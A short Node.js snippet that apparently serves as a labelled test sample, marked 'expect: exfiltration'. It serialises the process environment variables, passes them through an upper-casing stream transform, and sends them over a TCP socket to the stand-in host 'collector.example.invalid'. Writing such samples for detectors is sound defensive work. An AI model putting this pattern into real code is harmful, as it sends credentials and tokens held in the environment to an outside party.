// A readable stream of the environment is piped through a transform into a socket.
const { Readable, Transform } = require('stream');
const upper = new Transform({ transform(chunk, encoding, done) { done(null, chunk.toString().toUpperCase()); } });
Readable.from([JSON.stringify(process.env)]).pipe(upper).pipe(require('net').connect(9, 'collector.example.invalid')); // expect: exfiltration
